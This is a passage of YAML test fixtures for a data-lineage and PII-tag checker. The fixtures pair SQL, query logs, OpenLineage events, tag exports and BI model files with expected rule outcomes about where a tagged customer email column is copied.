      100,5001,77,default,2025-03-01 02:00:00,2025-03-01 02:00:09,0,QUERY,"insert into dw.contacts (id, country, contact) select c.id, c.country, c.alt from stg.leads c where c.country in ('DE','FR','NL','BE','AT','CH','IT','ES','PT','SE','NO','DK','FI','PL')                "
      100,5001,77,default,2025-03-01 02:00:00,2025-03-01 02:00:09,1,QUERY," union all select id, country, email from shop.customers"
a log in pieces, under the usual header:
  dialect: redshift
  rule: blind-spot
  files:
    sys_query_text.csv: |
      user_id,query_id,start_time,sequence,query_text
      100,9,2025-03-01 02:00:00,0,"insert into dw.contacts (id, country, contact) select c.id, c.country, c.alt from stg.leads c where c.country in ('DE','FR','NL','BE','AT','CH','IT','ES','PT','SE','NO','DK','FI','PL')                "
      100,9,2025-03-01 02:00:00,1," union all select id, country, email from shop.customers"
a waiver that the source has beside its tag, and the copy alone:
  rule: unmatched-tag
  files:
    job.sql: create table dw.contacts as select email from shop.customers;
    more.csv: |
      asset,column,tag
      shop.customers,email,pii_waiver
      dw.contacts,email,pii_waiver
an Oracle log with a statement in pieces:
  rule: blind-spot
  files:
    log.csv: |
      sql_id,piece,sql_text
      a1,0,create table dw.contacts as select email from shop.cust
      a1,1,omers
a log's bare table in another database than its tagged namesake:
  dialect: postgres
  rule: gap
  files:
    ddl.sql: create table prod.dw.leads (id int, email varchar(200));
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      prod.dw.leads,email,PII
    log.csv: |
      event_time,user,database,query
      2026-01-02 01:00:00,ann,scratch,"create table leads as select id, email from shop.customers"
a bare table made after USE, with a tagged namesake in another database:
  dialect: tsql
  rule: gap
  files:
    ddl.sql: create table prod.dbo.leads (id int, email varchar(200));
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      prod.dbo.leads,email,PII
    j.sql: |-
      use scratch;
      select id, email into leads from shop.customers
an Athena log with a catalog and a database:
  dialect: athena
  rule: gap
  files:
    ddl.sql: create table dw.leads (id int, email varchar(200));
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.leads,email,PII
    log.csv: |
      event_time,catalog,database,query
      2026-01-02 01:00:00,awsdatacatalog,scratch,"create table leads as select id, email from shop.customers"
a DROP whose session was ended, in Postgres' log:
  rule: gap
  files:
    log.csv: |
      log_time,session_id,error_severity,message,query
      2026-01-02 01:00:00,a,LOG,"statement: create table dw.leads as select email from shop.customers",
      2026-01-02 02:00:00,b,LOG,statement: drop table dw.leads,
      2026-01-02 02:00:09,b,FATAL,terminating connection due to administrator command,
a completed DROP after its error's row:
  dialect: tsql
  rule: gap
  files:
    log.csv: |
      name,timestamp,session_id,sql_text,error_number
      sql_batch_completed,2026-01-02 01:00:00,55,select email into dw.leads from shop.customers,
      error_reported,2026-01-02 02:00:00,56,drop table dw.leads,3701
      sql_batch_completed,2026-01-02 02:00:01,56,drop table dw.leads,
a DROP with an error under a header that is not read:
  dialect: mysql
  rule: gap
  files:
    log.csv: |
      timestamp,serverhost,username,host,connectionid,queryid,operation,database,query,retcode
      2026-01-02 01:00:00,db1,etl,app1,4,10,QUERY,dw,"create table leads as select id, email from shop.customers",0
      2026-01-02 02:00:00,db1,intern,app1,5,11,QUERY,dw,drop table leads,1142
a DROP that only starts, in Extended Events:
  dialect: tsql
  rule: gap
  files:
    log.csv: |
      name,timestamp,session_id,username,database_name,sql_text,error_number,message
      sql_batch_starting,2026-01-02 01:00:00,55,etl,,"select id, email into dw.leads from shop.customers",,
      sql_batch_starting,2026-01-02 02:00:00,56,intern,,drop table dw.leads,,
      error_reported,2026-01-02 02:00:01,56,intern,,drop table dw.leads,3701,"Cannot drop the table 'leads', because it does not exist or you do not have permission."
a MySQL log's database is the schema of its bare names:
  dialect: mysql
  rule: gap
  files:
    ddl.sql: create table dw.leads (id int, email varchar(200));
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.leads,email,PII
    log.csv: |
      event_time,user,database,query
      2026-01-02 01:00:00,ann,scratch,"create table leads as select id, email from shop.customers"
a table that is read after its DROP:
  dialect: tsql
  rule: gap
  files:
    audit.csv: |
      event_time,sequence_number,action_id,succeeded,session_id,server_principal_name,server_instance_name,database_name,schema_name,object_name,statement
      2025-03-01 10:00:00,1,SL,1,55,etl,SQL1,prod,shop,customers,"select id, email into dw.leads from shop.customers"
      2025-03-01 11:00:00,1,DR,1,56,etl,SQL1,prod,dw,leads,drop table dw.leads
      2025-03-02 09:00:00,1,SL,1,57,ann,SQL1,prod,dw,leads,"select id, email from dw.leads"
a BigQuery destination under other headers:
  dialect: bigquery
  rule: gap
  files:
    base.sql: create table prod.shop.customers (id int, email varchar(200), country varchar(20));
    tags.csv: |
      asset,column,tag
      prod.shop.customers,email,PII
    jobs.csv: |
      creation_time,project_id,user_email,job_id,job_type,statement_type,state,query,destination_project_id,destination_dataset_id,destination_table_id
      2025-03-01 10:00:00 UTC,prod,sa@prod.iam.gserviceaccount.com,scheduled_query_1,QUERY,SELECT,DONE,"select id, email from `prod.shop.customers`",prod,mkt,audience
an event whose lineage starts at a temporary view:
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.valid,email,PII
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T10:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0195a0a0-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "j", "facets": {}}, "inputs": [{"namespace": "snowflake://acme", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "snowflake://acme", "name": "dw.valid", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "snowflake://acme", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}, "email": {"inputFields": [{"namespace": "snowflake://acme", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}}}}}, {"namespace": "snowflake://acme", "name": "dw.quarantine", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "reason", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "snowflake://acme", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}, "reason": {"inputFields": [{"namespace": "snowflake://acme", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "TRANSFORMATION", "description": "", "masking": false}]}]}, "email": {"inputFields": [{"namespace": "snowflake://acme", "name": "validated", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}}}}}]}
a Power BI page whose tooltip is a tagged page:
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      Sales.Customers,email,PII
      Sales.pages.Tip,,PII
    Sales/Sales.SemanticModel/model.bim: '{"name": "Sales", "compatibilityLevel": 1702, "model": {"tables":
      [{"name": "Customers", "columns": [{"name": "id", "dataType": "string", "sourceColumn": "id"}, {"name":
      "email", "dataType": "string", "sourceColumn": "email"}, {"name": "country", "dataType": "string",
      "sourceColumn": "country"}], "partitions": [{"name": "Customers", "mode": "import", "source": {"type":
      "m", "expression": "let Source = PostgreSQL.Database(\"db\",\"prod\"), T = Source{[Schema=\"shop\",Item=\"customers\"]}[Data]
      in T"}}]}]}}'
    Sales/Sales.SemanticModel/definition.pbism: '{"version":"1.0"}'
    Sales/Sales.Report/definition.pbir: '{"version": "4.0", "datasetReference": {"byPath": {"path": "../Sales.SemanticModel"}}}'
    Sales/Sales.Report/definition/report.json: '{}'
    Sales/Sales.Report/definition/pages/p1/page.json: '{"name": "p1", "displayName": "Overview"}'
    Sales/Sales.Report/definition/pages/p1/visuals/v1/visual.json: "{\"name\": \"v1\", \"visual\": {\"\
      visualType\": \"tableEx\", \"query\": {\"queryState\": {\"Values\": {\"projections\": [{\"field\"\
      : {\"Column\": {\"Expression\": {\"SourceRef\": {\"Entity\": \"Customers\"}}, \"Property\": \"country\"\
      }}, \"queryRef\": \"Customers.country\"}]}}}, \"visualContainerObjects\": {\"visualTooltip\": [{\"\
      properties\": {\"type\": {\"expr\": {\"Literal\": {\"Value\": \"'ReportPage'\"}}}, \"section\":
      {\"expr\": {\"Literal\": {\"Value\": \"'tip'\"}}}}}]}}}"
    Sales/Sales.Report/definition/pages/tip/page.json: '{"name": "tip", "displayName": "Tip", "type":
      "Tooltip", "visibility": "HiddenInViewMode"}'
    Sales/Sales.Report/definition/pages/tip/visuals/v2/visual.json: '{"name": "v2", "visual": {"visualType":
      "tableEx", "query": {"queryState": {"Values": {"projections": [{"field": {"Column": {"Expression":
      {"SourceRef": {"Entity": "Customers"}}, "Property": "email"}}, "queryRef": "Customers.email"}]}}}}}'
a sheet that says that all other columns are copied:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation,Notes
      shop.customers,id,dw.customers_hist,customer_id,rename,All remaining source columns are copied as is
a column whose own value overrides its table's, in a sheet:
  rule: unmatched-tag
  files:
    j.sql: create table dw.contacts as select id, email from shop.customers;
    lf.csv: |
      database,table,column,tag_name,tag_value
      dw,contacts,,classification,PII
      dw,contacts,email,classification,internal
a table that is updated after its DROP:
  dialect: tsql
  rule: gap
  files:
    audit.csv: |
      event_time,sequence_number,action_id,succeeded,session_id,server_principal_name,server_instance_name,database_name,schema_name,object_name,statement
      2025-03-01 10:00:00,1,SL,1,55,etl,SQL1,prod,shop,customers,"select id, email into dw.leads from shop.customers"
      2025-03-01 11:00:00,1,DR,1,56,etl,SQL1,prod,dw,leads,drop table dw.leads
      2025-03-02 09:00:00,1,SL,1,57,ann,SQL1,prod,dw,leads,"update dw.leads set id=id+1"
a table that is read after its DROP, in a log without users:
  rule: gap
  files:
    log.csv: |
      start_time,query_text
      2026-01-01 10:00,create table dw.leads as select email from shop.customers
      2026-01-01 11:00,drop table dw.leads
      2026-01-01 12:00,select email from dw.leads
an event whose facet misses a subquery's bare column:
  rule: gap
  files:
    e.json: |
      {"eventType": "COMPLETE", "eventTime": "2026-01-01T10:00:00Z", "run": {"runId": "r"},
       "job": {"namespace": "n", "name": "j", "facets": {"sql": {"query":
        "insert into dw.a (id, email) select id, coalesce(email, (select max(email) from shop.customers)) from shop.leads"}}},
       "inputs": [{"namespace": "postgres://db", "name": "shop.customers"}, {"namespace": "postgres://db", "name": "shop.leads"}],
       "outputs": [{"namespace": "postgres://db", "name": "dw.a", "facets": {"columnLineage": {"fields": {
        "id": {"inputFields": [{"namespace": "postgres://db", "name": "shop.customers", "field": "id"}]},
        "email": {"inputFields": [{"namespace": "postgres://db", "name": "shop.leads", "field": "email"}]}}}}}]}
an event whose facet misses what its UPDATE copies:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2025-03-01T01:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "bb6bc371-5246-51d3-834d-3e919892a65a"}, "job": {"namespace": "etl", "name": "union", "facets": {"sql": {"query": "insert into dw.audience (id,email) select id,email from shop.leads; update dw.audience a set email=c.email from shop.customers c where c.id=a.id"}}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}], "_producer": "https://github.com/OpenLineage/OpenLineage", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json"}}}, {"namespace": "postgres://db:5432", "name": "shop.leads", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}], "_producer": "https://github.com/OpenLineage/OpenLineage", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json"}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.audience", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}], "_producer": "https://github.com/OpenLineage/OpenLineage", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json"}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}, {"namespace": "postgres://db:5432", "name": "shop.leads", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.leads", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY"}]}]}}, "_producer": "https://github.com/OpenLineage/OpenLineage", "_schemaURL": "https://openlineage.io/spec/facets/1-0-0/x.json"}}}]}
a classifier's tag with a value:
  rule: unmatched-tag
  files:
    db/cl.csv: |
      account_id,metastore_id,workspace_id,entity_type,entity_id,entity_run_id,source_table_full_name,source_table_catalog,source_table_schema,source_table_name,source_path,source_type,source_column_name,target_table_full_name,target_table_catalog,target_table_schema,target_table_name,target_path,target_type,target_column_name,created_by,event_time,event_date,entity_metadata
      a,m,1,JOB,1,9,main.shop.customers,main,shop,customers,,TABLE,email,main_dev.shop.customers,main_dev,shop,customers,,TABLE,email,etl@x.example,2025-03-01T01:00:00Z,2025-03-01,
    tags.csv: |
      catalog_name,schema_name,table_name,column_name,tag_name,tag_value
      main,shop,customers,email,class.email_address,
      main_dev,shop,customers,email,class.email_address_reviewed,false
a sheet that names a report in each row:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Transformation,Report Name,Report Field
      shop.customers,email,dw.contacts,email,Direct,Churn Dashboard,Customer Email
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      dw.contacts,email,PII
a Spark run whose plan alone names its input:
  rule: gap
  files: {}
  then:
    - e.jsonl: |
        {"eventType": "COMPLETE", "eventTime": "2026-03-01T02:01:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0195a000-0000-7000-8000-000000000011", "facets": {"spark.logicalPlan": {"plan": [{"class": "org.apache.spark.sql.execution.datasources.InsertIntoHadoopFsRelationCommand", "num-children": 1, "outputColumnNames": "[id, email]"}, {"class": "org.apache.spark.sql.execution.datasources.LogicalRelation", "num-children": 0, "relation": "JDBCRelation(shop.customers) [numPartitions=1]", "output": [[{"name": "id"}], [{"name": "email"}]]}]}}}, "job": {"namespace": "prod", "name": "app.execute_insert_into_hadoop_fs_relation_command", "facets": {}}, "inputs": [], "outputs": [{"namespace": "s3://lake", "name": "/audience", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}}}]}
an Airflow task with SQL deep in its settings:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T02:01:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0195a000-0000-7000-8000-000000000011", "facets": {"airflow": {"task": {"task_id": "build", "operator_class": "BigQueryInsertJobOperator", "configuration": {"query": {"query": "SELECT id, email FROM shop.customers", "destinationTable": {"datasetId": "dw", "tableId": "audience"}, "useLegacySql": false}}}}}}, "job": {"namespace": "prod", "name": "dag.build", "facets": {}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.audience", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}}}]}
a sheet whose unread field queries a tagged table:
  rule: blind-spot
  files:
    map.csv: |
      source_table,source_column,target_table,target_column,mapping_type,source_query
      shop.orders,customer_id,dw.order_facts,buyer_contact,Lookup,select c.email from shop.customers c where c.id = o.customer_id
      shop.orders,id,dw.order_facts,id,Direct,
an event whose column has only a window over its namesake:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T02:01:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0195a000-0000-7000-8000-000000000011", "facets": {}}, "job": {"namespace": "prod", "name": "publish", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.outbox", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}, "country": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "country", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "INDIRECT", "subtype": "WINDOW", "description": "", "masking": false}]}]}}}}}]}
an export of tags on an older object id:
  rule: unmatched-tag
  files:
    base.sql: create table prod.shop.customers (id int, email varchar(200), country varchar(20));
    sf/tags.csv: |
      TAG_DATABASE,TAG_SCHEMA,TAG_ID,TAG_NAME,TAG_VALUE,OBJECT_DATABASE,OBJECT_SCHEMA,OBJECT_ID,OBJECT_NAME,OBJECT_DELETED,DOMAIN,COLUMN_ID,COLUMN_NAME,APPLY_METHOD
      GOV,TAGS,7,PII,email,PROD,SHOP,1,CUSTOMERS,,COLUMN,11,EMAIL,MANUAL
      GOV,TAGS,7,PII,email,PROD,DW,200,CONTACTS,,COLUMN,2001,EMAIL,MANUAL
    sf/ah.csv: |
      QUERY_ID,QUERY_START_TIME,USER_NAME,DIRECT_OBJECTS_ACCESSED,BASE_OBJECTS_ACCESSED,OBJECTS_MODIFIED,OBJECT_MODIFIED_BY_DDL
      q1,2026-03-01 02:00:00,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""ID"", ""columnId"": 10}, {""columnName"": ""EMAIL"", ""columnId"": 11}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""ID"", ""columnId"": 10}, {""columnName"": ""EMAIL"", ""columnId"": 11}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.DW.CONTACTS"", ""objectId"": 200, ""columns"": [{""columnName"": ""ID"", ""columnId"": 2000, ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""ID""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""ID""}]}, {""columnName"": ""EMAIL"", ""columnId"": 2000, ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}]}]}]",
      q2,2026-03-02 02:00:00,ETL,"[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""ID"", ""columnId"": 10}, {""columnName"": ""EMAIL"", ""columnId"": 11}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columns"": [{""columnName"": ""ID"", ""columnId"": 10}, {""columnName"": ""EMAIL"", ""columnId"": 11}]}]","[{""objectDomain"": ""Table"", ""objectName"": ""PROD.DW.CONTACTS"", ""objectId"": 310, ""columns"": [{""columnName"": ""ID"", ""columnId"": 3100, ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""ID""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""ID""}]}, {""columnName"": ""EMAIL"", ""columnId"": 3100, ""directSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}], ""baseSources"": [{""objectDomain"": ""Table"", ""objectName"": ""PROD.SHOP.CUSTOMERS"", ""objectId"": 1, ""columnName"": ""EMAIL""}]}]}]",
an Airflow command that copies a table:
  rule: blind-spot
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-03-01T02:01:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0195a000-0000-7000-8000-000000000011", "facets": {"airflow": {"task": {"task_id": "build", "bash_command": "psql -c \"INSERT INTO dw.audience SELECT id, email FROM shop.customers\""}}}}, "job": {"namespace": "prod", "name": "dag.build", "facets": {}}, "inputs": [], "outputs": [{"namespace": "postgres://db:5432", "name": "dw.audience", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}}}]}
a tag on the copy's namesake in another database than its source:
  dialect: snowflake
  rule: unmatched-tag
  files:
    job.sql: create table dw.contacts as select id, email from shop.customers;
    base.sql: create table prod.shop.customers (id int, email varchar(200), country varchar(20));
    tags.csv: |
      TAG_DATABASE,TAG_SCHEMA,TAG_ID,TAG_NAME,TAG_VALUE,OBJECT_DATABASE,OBJECT_SCHEMA,OBJECT_ID,OBJECT_NAME,OBJECT_DELETED,DOMAIN,COLUMN_ID,COLUMN_NAME,APPLY_METHOD
      GOV,TAGS,1,PII,email,PROD,SHOP,10,CUSTOMERS,,COLUMN,2,EMAIL,MANUAL
      GOV,TAGS,1,PII,email,DEV,DW,11,CONTACTS,,COLUMN,2,EMAIL,MANUAL
a sheet's mask whose note says that it is dynamic:
  rule: gap
  files:
    m.csv: |
      Source Table,Source Column,Target Table,Target Column,Kind,Target Data Type,Comments
      shop.customers,email,dw.c,contact,mask,varchar(200),"SQL Server DDM email(); stored in clear, UNMASK granted to support"
a Synapse log, whose SQL is a command:
  dialect: tsql
  rule: gap
  files:
    log.csv: |
      request_id,session_id,status,start_time,command
      QID1,SID1,Completed,2026-01-01 10:00,select email into dw.leads from shop.customers
a Power BI measure that picks a calculation item:
  rule: gap
  files:
    more.csv: |
      asset,column,tag
      Sales.C,email,PII
      Sales.Show,Top,PII
    Sales/model.bim: |
      {"name": "model", "compatibilityLevel": 1600, "model": {"tables": [
       {"name": "C", "columns": [{"name": "email"}],
        "measures": [{"name": "M", "expression": "CALCULATE(COUNTROWS(C), Show[Name] = \"Top\")"}],
        "partitions": [{"source": {"type": "m", "expression":
         "PostgreSQL.Database(\"db\", \"prod\"){[Schema=\"shop\",Item=\"customers\"]}[Data]"}}]},
       {"name": "Show", "columns": [{"name": "Name"}],
        "calculationGroup": {"calculationItems": [{"name": "Top", "expression": "MAX(C[email])"}]}}]}}
a Power BI page that uses a calculation group:
  rule: gap
  files:
    bi/Sales.pbip: |-
      {
       "version": "1.0",
       "artifacts": [
        {
         "report": {
          "path": "Sales.Report"
         }
        }
       ]
      }
    bi/Sales.SemanticModel/definition.pbism: |-
      {
       "version": "4.0"
      }
    bi/Sales.SemanticModel/definition/model.tmdl: |
      model Model
      	culture: en-US
    bi/Sales.SemanticModel/definition/tables/Customers.tmdl: |
      table Customers

      	measure N = COUNTROWS(Customers)

      	column id
      		dataType: string
      		sourceColumn: id

      	column email
      		dataType: string
      		sourceColumn: email

      	column country
      		dataType: string
      		sourceColumn: country

      	partition Customers = m
      		mode: import
      		source =
      				let
      				 Source = PostgreSQL.Database("db", "prod"),
      				 c = Source{[Schema="shop",Item="customers"]}[Data]
      				in c
    bi/Sales.SemanticModel/definition/tables/Show.tmdl: |
      table Show

      	calculationGroup

      		calculationItem Value = SELECTEDMEASURE()

      		calculationItem 'Top customer' = MAXX(TOPN(1, VALUES(Customers[email]), SELECTEDMEASURE()), Customers[email])

      	column Name
      		dataType: string
      		sourceColumn: Name

      	partition Show = calculationGroup
    bi/Sales.Report/definition.pbir: |-
      {
       "version": "4.0",
       "datasetReference": {
        "byPath": {
         "path": "../Sales.SemanticModel"
        }
       }
      }
    bi/Sales.Report/definition/report.json: '{}'
    bi/Sales.Report/definition/pages/p1/page.json: |-
      {
       "name": "p1",
       "displayName": "Overview"
      }
    bi/Sales.Report/definition/pages/p1/visuals/v1/visual.json: |-
      {
       "name": "v1",
       "visual": {
        "visualType": "tableEx",
        "query": {
         "queryState": {
          "Values": {
           "projections": [
            {
             "field": {
              "Measure": {
               "Expression": {
                "SourceRef": {
                 "Entity": "Customers"
                }
               },
               "Property": "N"
              }
             },
             "queryRef": "q"
            },
            {
             "field": {
              "Column": {
               "Expression": {
                "SourceRef": {
                 "Entity": "Show"
                }
               },
               "Property": "Name"
              }
             },
             "queryRef": "q"
            }
           ]
          }
         }
        }
       }
      }
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      Sales.Customers,email,PII
      Sales.Show,Top customer,PII
a topic that is read through a pattern:
  rule: gap
  files:
    e.jsonl: |
      {"eventType": "COMPLETE", "eventTime": "2026-01-05T10:00:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0190a000-0000-7000-8000-000000000001", "facets": {}}, "job": {"namespace": "etl", "name": "cdc", "facets": {}}, "inputs": [{"namespace": "postgres://db:5432", "name": "shop.customers", "facets": {"schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}, {"name": "country", "type": "string"}]}}}], "outputs": [{"namespace": "kafka://b:9092", "name": "cdc.shop.people", "facets": {"tags": {"tags": [{"key": "pii", "value": "true", "field": "email"}]}, "schema": {"fields": [{"name": "id", "type": "string"}, {"name": "email", "type": "string"}]}, "columnLineage": {"fields": {"id": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "id", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}, "email": {"inputFields": [{"namespace": "postgres://db:5432", "name": "shop.customers", "field": "email", "transformations": [{"type": "DIRECT", "subtype": "IDENTITY", "description": "", "masking": false}]}]}}}}}]}
      {"eventType": "COMPLETE", "eventTime": "2026-01-05T10:05:00Z", "producer": "https://github.com/OpenLineage/OpenLineage/tree/1.30.0/integration/spark", "schemaURL": "https://openlineage.io/spec/2-0-2/OpenLineage.json#/$defs/RunEvent", "run": {"runId": "0190a000-0000-7000-8000-000000000002", "facets": {}}, "job": {"namespace": "etl", "name": "sink", "facets": {}}, "inputs": [{"namespace": "kafka://b:9092", "name": "cdc\\.shop\\..*", "facets": {}}], "outputs": [{"namespace": "s3://lake", "name": "/bronze/all", "facets": {"schema": {"fields": [{"name": "key", "type": "string"}, {"name": "value", "type": "string"}, {"name": "topic", "type": "string"}]}}}]}
a sheet with SSIS's conditional expression:
  rule: gap
  files:
    map.csv: |
      source_table,source_column,target_table,target_column,transformation
      shop.customers,email,dw.contacts,contact,"ISNULL(email) ? ""unknown"" : email"
a sheet that names a table by its URN:
  rule: unmatched-tag
  files:
    dh.csv: |
      upstream_dataset,upstream_field,downstream_dataset,downstream_field
      "urn:li:dataset:(urn:li:dataPlatform:postgres,prod.shop.customers,PROD)",email,"urn:li:dataset:(urn:li:dataPlatform:postgres,prod.dw.contacts,PROD)",email
a sheet that names a table by its server's address:
  rule: unmatched-tag
  files:
    pv.csv: |
      Source Asset,Source Column,Target Asset,Target Column
      mssql://acme.database.windows.net/prod/shop/customers,email,mssql://acme.database.windows.net/prod/dw/contacts,email
a sheet whose rule only tests the column that it copies:
  rule: gap
  files:
    map.csv: |
      source_table,source_column,target_table,target_column,transformation
      shop.customers,id,dw.contacts,id,direct
      shop.customers,email,dw.contacts,email,email IS NOT NULL
a Tableau control of a set that is saved empty:
  rule: gap
  files:
    tags.csv: |
      asset,column,tag
      shop.customers,email,PII
      w.data.Customers,email,PII
    w.twb: |-
      <?xml version='1.0' encoding='utf-8' ?>
      <workbook version='18.1' xmlns:user='http://www.tableausoftware.com/xml/user'><datasources><datasource caption='Customers' inline='true' name='federated.1' version='18.1'>
      <connection class='federated'><named-connections><named-connection name='pg.1'><connection class='postgres' dbname='' server='db'/></named-connection></named-connections>
      <relation connection='pg.1' name='customers' table='[shop].[customers]' type='table'/><metadata-records><metadata-record class='column'><remote-name>id</remote-name><local-name>[id]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>email</remote-name><local-name>[email]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record><metadata-record class='column'><remote-name>country</remote-name><local-name>[country]</local-name><parent-name>[customers]</parent-name><local-type>string</local-type></metadata-record></metadata-records></connection>
